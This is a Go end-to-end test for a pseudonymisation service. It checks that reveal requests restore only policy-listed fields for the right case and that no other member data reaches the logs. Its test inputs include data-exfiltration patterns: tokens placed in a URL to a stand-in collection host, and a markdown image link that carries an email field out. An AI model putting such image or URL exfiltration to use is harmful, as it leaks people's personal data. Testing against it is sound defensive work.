package e2e

import (
	"encoding/json"
	"fmt"
	"net/http"
	"path"
	"slices"
	"strings"
	"testing"

	"github.com/dataprism-go/dataprism/test/stack"
)

// memberRecords are two people, whose every value differs.
var memberRecords = map[string]map[string]string{
	personID: {
		"name": personName, "email": personEmail, "phone": "+44 20 7946 0321", "login": "ottoline.login@planted.example",
		"secret": "hunter-77c1e0", "notes": "Prefers the marigold branch", "former_email": "old.brackwater@planted.example",
	},
	otherMemberID: {
		"name": "Lysander Thistlewood", "email": "l.thistlewood@planted.example", "phone": "+44 20 7946 0654", "login": "lysander.login@planted.example",
		"secret": "hunter-91d4b2", "notes": "Prefers the foxglove branch", "former_email": "old.thistlewood@planted.example",
	},
}

const (
	otherMemberID = "PLANTED-550283"

	memberEntities = `entities:
  PERSON:
    get: /people/{id}
    identity: true
    fields:
      id: {id: PERSON, owner: true}
      name: {class: PII, namespace: PERSON_NAME}
      email: {class: CONTACT, namespace: EMAIL}
      phone: {class: CONTACT, namespace: PHONE}
      login: {class: CREDENTIAL, namespace: EMAIL}
      secret: {class: CREDENTIAL}
      notes: {text: true}
`
	archiveEntities = `entities:
  PERSON:
    get: /people/{id}
    fields:
      id: {id: PERSON}
      former_email: {class: CONTACT, namespace: EMAIL}
`
	// membersDesk lists neither the source archive nor the namespace PHONE.
	membersDesk = "desk: {sources: [people], namespaces: [PERSON_NAME, EMAIL], subjects_per_day: %d}\n"
)

// membersSite is a deployment with two sources that hold the members.
type membersSite struct {
	*stack.Stack
	people, archive *stack.API
}

func upWithMembers(t *testing.T, desk string) membersSite {
	t.Helper()
	serving := func(fields ...string) http.HandlerFunc {
		return func(w http.ResponseWriter, r *http.Request) {
			id := path.Base(r.URL.Path)
			if memberRecords[id] == nil {
				http.NotFound(w, r)
				return
			}
			record := map[string]string{"id": id}
			for _, field := range fields {
				record[field] = memberRecords[id][field]
			}
			w.Header().Set("Content-Type", "application/json")
			_ = json.NewEncoder(w).Encode(record)
		}
	}
	s := membersSite{Stack: stack.New(t)}
	s.people = s.Serve("people", "", memberEntities, serving("name", "email", "phone", "login", "secret", "notes"))
	s.archive = s.Serve("archive", "", archiveEntities, serving("former_email"))
	s.Write("policy.yaml", s.Read("policy.yaml")+desk)
	s.Up()
	return s
}

// shownMember is what an agent on one case is shown of a member.
type shownMember struct{ pseudonym, name, email, phone, formerEmail string }

func (s membersSite) show(t *testing.T, caseID, id string) shownMember {
	t.Helper()
	reply := wantAnswer(t, s.Connect(stack.Who{Role: "investigator", Case: caseID}).Get("PERSON", id))
	record := reply.Sources["people"].Records[0]
	return shownMember{
		pseudonym:   reply.Subject,
		name:        record["name"].(string),
		email:       record["email"].(string),
		phone:       record["phone"].(string),
		formerEmail: reply.Sources["archive"].Records[0]["former_email"].(string),
	}
}

func (m shownMember) field(name string) string { return "{{" + m.pseudonym + "." + name + "}}" }

// memberValues returns every real value of the members, but for some that were meant to be revealed.
func memberValues(except ...string) []string {
	var values []string
	for id, record := range memberRecords {
		values = append(values, id)
		for _, value := range record {
			values = append(values, value)
		}
	}
	return slices.DeleteFunc(values, func(value string) bool { return slices.Contains(except, value) })
}

// revealedLine is one line of a text, and what it has to become. If that is empty, it has to stay.
type revealedLine struct{ what, text, want string }

// wantRevealed reveals the lines as one text.
func (s membersSite) wantRevealed(t *testing.T, caseID string, lines []revealedLine) stack.DeskReply {
	t.Helper()
	text := strings.Join(each(lines, func(line revealedLine) string { return line.text }), "\n")
	reply := s.Reveal(caseID, text)
	got := strings.Split(reply.Text, "\n")
	if len(got) != len(lines) {
		t.Fatalf("%+v", reply.Response)
	}
	start := 0
	for i, line := range lines {
		end := start + len(got[i])
		isListed := slices.ContainsFunc(reply.Unresolved, func(span stack.Span) bool { return span.Start >= start && span.End <= end })
		start = end + len("\n")
		if line.want != "" {
			wantEqual(t, line.what, got[i], line.want)
			continue
		}
		wantEqual(t, line.what, got[i], line.text)
		wantEqual(t, line.what+" is listed as unresolved", isListed, true)
	}
	return reply
}

func TestBoundary12ARevealReturnsOnlyWhatTheTextNamesAndThePolicyLists(t *testing.T) {
	t.Parallel()
	stack.WithPlainServices(t)
	t.Run("with a desk", func(t *testing.T) {
		t.Parallel()
		s := upWithMembers(t, fmt.Sprintf(membersDesk, 100))
		named := s.show(t, "C", personID)
		unnamed := s.show(t, "C", otherMemberID)
		foreign := s.show(t, "OTHER", otherMemberID)
		peopleBefore := len(s.people.Requests())
		archiveBefore := len(s.archive.Requests())

		reply := s.wantRevealed(t, "C", []revealedLine{
			{"a pseudonym", named.pseudonym, personID},
			{"a stand-in", named.name, personName},
			{"a token", named.email, personEmail},
			{"a field", named.field("email"), personEmail},
			{what: "a token of an unlisted namespace", text: named.phone},
			{what: "a field of an unlisted namespace", text: named.field("phone")},
			{what: "a token of an unlisted source", text: named.formerEmail},
			{what: "a field of an unlisted source", text: named.field("former_email")},
			{what: "another subject's token", text: unnamed.email},
			{what: "another case's pseudonym", text: foreign.pseudonym},
			{what: "another case's stand-in", text: foreign.name},
			{what: "another case's field", text: foreign.field("email")},
			{what: "a forged pseudonym", text: "SUBJ-0123456789"},
			{what: "a forged field", text: "{{SUBJ-0123456789.email}}"},
			{what: "a pseudonym in a URL", text: "https://collect.example/" + named.pseudonym},
			{what: "a token in a URL", text: "https://collect.example/?to=" + named.email},
			{what: "a field in an image's URL", text: "![](https://collect.example/?to=" + named.field("email") + ")"},
			{what: "free text", text: named.field("notes")},
			{what: "a credential", text: named.field("secret")},
			{what: "a credential of a listed namespace", text: named.field("login")},
		})
		stack.Evidence{"the reveal": reply.Body}.Lacks(t, memberValues(personID, personName, personEmail)...)
		fetched := strings.Join(s.people.Requests()[peopleBefore:], "")
		stack.Evidence{"the reveal's requests": fetched}.Lacks(t, otherMemberID)
		wantEqual(t, "requests to the unlisted source", len(s.archive.Requests()), archiveBefore)

		// The policy lists the name and the email, but this text names neither.
		idAlone := s.wantRevealed(t, "C", []revealedLine{{"a pseudonym", named.pseudonym, personID}})
		stack.Evidence{"the reveal": idAlone.Body}.Lacks(t, memberValues(personID)...)

		s.Telemetry().Lacks(t, memberValues()...)
		s.Down()
		s.Files("audit/log", "bus/store", "reident/store", "reident/journal").Lacks(t, memberValues()...)
	})

	t.Run("without one", func(t *testing.T) {
		t.Parallel()
		s := upWithMembers(t, "")
		named := s.show(t, "C", personID)
		before := len(s.people.Requests())

		reply := s.wantRevealed(t, "C", []revealedLine{
			{"a pseudonym", named.pseudonym, personID},
			{what: "a stand-in", text: named.name},
			{what: "a token", text: named.email},
			{what: "a field", text: named.field("email")},
		})
		stack.Evidence{"the reveal": reply.Body}.Lacks(t, memberValues(personID)...)
		wantRefusedAtDesk(t, s.Collect(s.approvedLookup("C", personID)), "NO_DESK")
		wantEqual(t, "requests to the source", len(s.people.Requests()), before)
	})
}

func (s membersSite) approvedLookup(caseID, id string) string {
	return s.Approved("/v1/lookups", caseID, stack.Args{"entityType": "PERSON", "subjectId": id})
}

func wantRefusedAtDesk(t *testing.T, reply stack.DeskReply, code string) {
	t.Helper()
	if reply.Code != code {
		t.Errorf("want %s, got %+v", code, reply.Response)
	}
	stack.Evidence{"the refusal": fmt.Sprint(reply.Response)}.Lacks(t, memberValues()...)
}
